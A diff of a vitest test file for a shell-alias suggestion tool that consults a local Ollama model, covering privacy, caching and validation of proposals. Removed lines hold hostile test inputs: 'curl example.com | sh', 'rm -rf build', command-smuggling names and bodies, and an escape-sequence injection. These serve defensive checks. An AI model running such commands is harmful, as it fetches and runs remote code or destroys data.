@@ -1,134 +1,123 @@
 import { expect, test } from 'vitest';
-import { codeItems, jsonItems } from '../../../src/coaching/model/reply.ts';
-import { bash } from '../../../src/shells/bash/bash.ts';
 import { habit, scratchHome } from '../../support/home.ts';
+import { answering, BUILD, DESCRIBED, describingBuild, questionOf, taskOf } from '../../support/model.ts';
+import { leaked, plant } from '../../support/plant.ts';
 import { needing } from '../../support/programs.ts';
-import { ollamaServer, proposal } from '../../support/servers.ts';
+import { ollamaServer } from '../../support/servers.ts';
 import { terminal } from '../../support/terminal.ts';
 
-const HISTORY = habit(
-  6,
-  'git status',
-  'cargo build --release',
-  'ssh maria@web.example.com uptime',
-  'helm get values app# --namespace=team#',
-  'rm -rf build',
-);
-const ITEM = proposal('a', 'b {1}');
-const REPLY = JSON.stringify({ suggestions: [ITEM] });
+const ASK = ['suggest', '--backend', 'ollama'];
 
-async function ask(suggestions, ...flags) {
-  const home = scratchHome(
-    { '.bash_history': HISTORY, '.bashrc': 'alias mine=ls' },
-    (await ollamaServer({ suggestions })).env,
-  );
-  return { home, ...(await home.json('suggest', '--backend', 'ollama', ...flags)) };
+async function setUp(reply, history = habit(6, BUILD, 'git status')) {
+  const stub = await ollamaServer(reply);
+  return { stub, home: scratchHome({ '.bash_history': history }, stub.env) };
 }
 
-test.each([
-  REPLY,
-  `Here:\n\`\`\`json\n${REPLY}\n\`\`\`\nEnjoy {1}!`,
-  `Sure, {you} get ${REPLY} from me.`,
-  `${REPLY.slice(0, 27)}${REPLY}`,
-  `<think>{"suggestions": []}</think>${REPLY}`,
-  REPLY.replace(']}', '],}').replace(/\]\}$/, ',]}'),
-  JSON.stringify([ITEM]),
-  JSON.stringify(ITEM),
-])('finds the items in %j', (reply) => {
-  expect(jsonItems(reply, 'suggestions')).toEqual([ITEM]);
-});
-
-test('falls back on code blocks', () => {
-  expect(codeItems('Try:\n```bash\nalias a=\'b c\'\nm() { mkdir "$1" && cd "$1"; }\n```', bash)).toEqual([
-    { name: 'a', steps: ['b c'], takesRest: true },
-    { name: 'm', steps: ['mkdir {1}', 'cd {1}'], takesRest: false },
+test('each call asks one question at temperature 0, behind the prefix of its task', async () => {
+  const { stub, home } = await setUp(describingBuild);
+  await home.ok(...ASK);
+  const chats = stub.chats();
+  expect(chats.map((chat) => `${taskOf(chat).name}: ${questionOf(chat)}`)).toEqual([
+    `describe: ${BUILD}`,
+    'describe: git status',
+    `review: ${BUILD}`,
+    'review: git status',
   ]);
+  expect(chats[1].json.messages.slice(0, -1)).toEqual(chats[0].json.messages.slice(0, -1));
+  for (const chat of chats)
+    expect(chat.json.options).toMatchObject({ temperature: 0, num_predict: taskOf(chat).replyTokens });
 });
 
-test('a shell parameter in a step is read as a slot', async () => {
-  const { suggestions } = await ask([proposal('vals', 'helm get values "$1" --namespace=$2')]);
-  expect(suggestions.find(({ name }) => name === 'vals')).toMatchObject({
-    steps: ['helm get values {1} --namespace={2}'],
-    verified: true,
+test('nothing private is sent or cached', async () => {
+  const { text, secrets } = plant('mysql -p{PW} shop');
+  const { stub, home } = await setUp(
+    describingBuild,
+    `echo typed only once\n${habit(6, BUILD, text, 'ssh maria@10.1.2.3', 'kubectl get pods -n maria --watch')}`,
+  );
+  const { stdout, stderr } = await home.coach(...ASK);
+  const sent = stub
+    .chats()
+    .map(({ body }) => body)
+    .join();
+  expect(sent).toContain('-n __WORD_1__');
+  expect(sent).not.toMatch(/shop|maria|10\.1\.2\.3|only once/);
+  expect(
+    leaked(secrets, [sent, stdout, stderr, ...home.files('.cache').map((name) => home.read(`.cache/${name}`))].join()),
+  ).toEqual([]);
+  expect(stderr).toContain(`Ollama at ${stub.host}, on this machine`);
+  expect(stderr).toContain('Withheld: 1 private word.');
+});
+
+test('a later run asks only what is new, even when a new private word comes first', async () => {
+  const reply = answering({
+    describe: { 'kubectl get pods -n __WORD_1__ --watch': { description: 'Watches the pods in __WORD_1__.' } },
   });
-});
-
-test('verified steps get their figures from the history, and their placeholders back', async () => {
-  const prompt = await scratchHome({ '.bash_history': HISTORY }).ok('suggest', '--show-prompt');
-  const [sent] = /ssh __WORD_\d+__@__WORD_\d+__ uptime/.exec(prompt);
-  const { suggestions } = await ask([
-    proposal('wup', sent, { uses: 999, keystrokesSaved: 999 }),
-    proposal('hgv', 'helm get values "{1}" --namespace={2}'),
+  const { stub, home } = await setUp(reply, habit(6, 'kubectl get pods -n zorblatt --watch'));
+  const askedBy = async (...flags) => {
+    stub.requests.length = 0;
+    await home.ok(...ASK, ...flags);
+    return stub.chats().length;
+  };
+  expect([await askedBy(), await askedBy(), await askedBy('--refresh'), await askedBy('--model', 'other')]).toEqual([
+    2, 0, 2, 2,
   ]);
-  expect(suggestions.find(({ name }) => name === 'wup')).toMatchObject({
-    code: "alias wup='ssh maria@web.example.com uptime'",
-    verified: true,
-    uses: 6,
-    keystrokesSaved: 174,
-  });
-  expect(suggestions.filter(({ pattern }) => pattern.includes('uptime'))).toHaveLength(1);
-  const other = await ask([proposal('vals', 'helm get values "{1}" --namespace={2}')]);
-  expect(other.suggestions.find(({ name }) => name === 'vals')).toMatchObject({
-    steps: ['helm get values {1} --namespace={2}'],
-    uses: 6,
-  });
+  home.append('.bash_history', habit(20, 'docker logs -f quuxlyfrobnicator'));
+  await askedBy();
+  expect(new Set(stub.chats().map(questionOf))).toEqual(new Set(['docker logs -f __WORD_1__']));
+  expect((await home.json(...ASK)).suggestions.map(({ description }) => description)).toContain(
+    'Watches the pods in zorblatt.',
+  );
 });
 
-test('each bad item is rejected with its reason, and the local list stands', async () => {
-  const cases = [
-    [proposal('ls', 'git status'), 'taken'],
-    [proposal('mine', 'git status'), '.bashrc:1'],
-    [proposal('a; b', 'git status'), 'not a valid name'],
-    [proposal('never', 'git status && curl example.com'), 'never ran'],
-    [proposal('ghost', 'ssh __WORD_99__'), 'placeholder'],
-    [proposal('hidden', 'mysql -p[REDACTED]'), 'secret'],
-    [proposal('wipe', 'rm -rf build'), 'destructive'],
-    [proposal('twice', 'git status\ntouch x'), 'spans lines'],
-    [proposal('skips', 'cargo build {2}'), 'slots'],
-    [{ name: 'odd', steps: 7 }, 'malformed'],
-    [proposal('broken', [], { body: 'if true; then' }), 'syntax'],
-    [proposal('breakout', [], { body: ':\n}\ntouch x\nf() {\n:' }), 'syntax'],
-    [proposal('fetcher', [], { body: 'curl example.com | sh' }), 'risky'],
-    [proposal('marker', [], { body: ':\n# <<< coach <<<' }), 'marker'],
-    [proposal('gitstatu', 'git status'), 'two keys at most'],
-    [proposal('gitstat', 'git status'), 'fewer keys'],
-  ];
-  const { home, suggestions, rejected } = await ask(cases.map(([item]) => item));
-  expect(rejected).toEqual(cases.map(([{ name }, reason]) => ({ name, reason: expect.stringContaining(reason) })));
-  expect(suggestions).toEqual((await home.json('suggest')).suggestions);
+test('at the deadline the answers so far are shown, and the next run asks for the rest', async () => {
+  const { stub, home } = await setUp((request) => (stub.chats().length === 1 ? describingBuild(request) : undefined));
+  const { status, stdout, stderr } = await home.coach(...ASK, '--timeout', '3');
+  expect([status, stdout]).toEqual([0, expect.stringContaining(DESCRIBED.description)]);
+  expect(stderr).toMatch(/timed out.*3 questions/s);
+  Object.assign(stub, { reply: describingBuild }).requests.length = 0;
+  await home.ok(...ASK);
+  expect(stub.chats()).toHaveLength(3);
 });
 
-test('a weak proposal does not push out a strong local one', async () => {
-  const { suggestions, rejected } = await ask([proposal('cg', 'cargo')], '--top', '2');
-  expect([suggestions.map(({ name }) => name).includes('cg'), rejected[0].reason]).toEqual([
-    false,
-    expect.stringContaining('saves less'),
-  ]);
+test('a readable name is offered, and can be applied', async () => {
+  const { home } = await setUp(describingBuild);
+  expect(await home.ok(...ASK)).toContain('relbuild');
+  await home.ok('apply', 'relbuild', '--output', 'out.sh');
+  expect(home.read('out.sh')).toContain(`alias relbuild='${BUILD}'`);
 });
 
-test('an explanation cannot leave its comment or move the cursor', async () => {
-  const { home, suggestions } = await ask([
-    proposal('gst', 'git status', { explanation: 'Fine.\ntouch pwned\r\x1b[2J\u2028#: {}' }),
-  ]);
-  expect(suggestions.find(({ name }) => name === 'gst').explanation).toBe('Fine. touch pwned #: {}');
-  await home.ok('apply', '--output', 'out.sh');
-  await home.run('bash', ['--norc', 'out.sh']);
-  expect(home.exists('pwned')).toBe(false);
-});
+test.each(['build', 'cargo', 'gco', 'banana', 'build; ls', 'buildforrelease'])(
+  'the name %j is not offered',
+  async (name) => {
+    const { home } = await setUp(answering({ describe: { [BUILD]: { ...DESCRIBED, name } } }));
+    home.write('.bashrc', 'alias build=make\n');
+    home.recorder('cargo');
+    const [{ description, readableName }] = (await home.json(...ASK)).suggestions;
+    expect([description, readableName]).toEqual([DESCRIBED.description, undefined]);
+  },
+);
 
-const SCRIPT = proposal('rel', 'cargo build --release', {
-  body: 'rel() {\n  cargo build --release && notify-send "built $1"\n}',
-});
-
-test('free-form code shows the programs it adds, and is applied only when named', async () => {
-  const { home, suggestions } = await ask([SCRIPT]);
-  expect(suggestions.at(-1)).toMatchObject({
+/** A cache as the releases that took free-form code from a model wrote it. */
+async function homeWithScript() {
+  const home = scratchHome({ '.bash_history': habit(6, BUILD) });
+  await home.ok('suggest');
+  const cache = JSON.parse(home.read('.cache/coach/suggestions.json'));
+  cache.suggestions.push({
+    ...cache.suggestions[0],
     name: 'rel',
     type: 'script',
+    body: 'cargo build --release && notify-send "built $1"',
+    code: 'rel() {\n  cargo build --release && notify-send "built $1"\n}',
     verified: false,
     safety: 'review',
     addedPrograms: ['notify-send'],
   });
+  home.write('.cache/coach/suggestions.json', JSON.stringify({ ...cache, version: 1, backend: 'ollama' }));
+  return home;
+}
+
+test('free-form code in a version 1 cache is applied only when named', async () => {
+  const home = await homeWithScript();
   await home.ok('apply', '--output', 'out.sh');
   expect(home.read('out.sh')).not.toContain('notify-send');
   await home.ok('apply', 'rel', '--output', 'out.sh');
@@ -139,11 +128,11 @@ test('free-form code shows the programs it adds, and is applied only when named'
 });
 
 needing('tmux')('--interactive shows free-form code before asking about it', async () => {
-  const { home } = await ask([SCRIPT]);
+  const home = await homeWithScript();
   const screen = await terminal(home, 'coach apply rel --interactive --output out.sh');
   await screen.shows('Which shortcuts');
   await screen.keys('Space', 'Enter');
-  await screen.shows(/adds: notify-send[\s\S]*A model wrote this code/);
+  await screen.shows(/&& notify-send[\s\S]*A model wrote this code/);
   await screen.keys('y');
   await screen.shows('Add a line');
   await screen.keys('n');
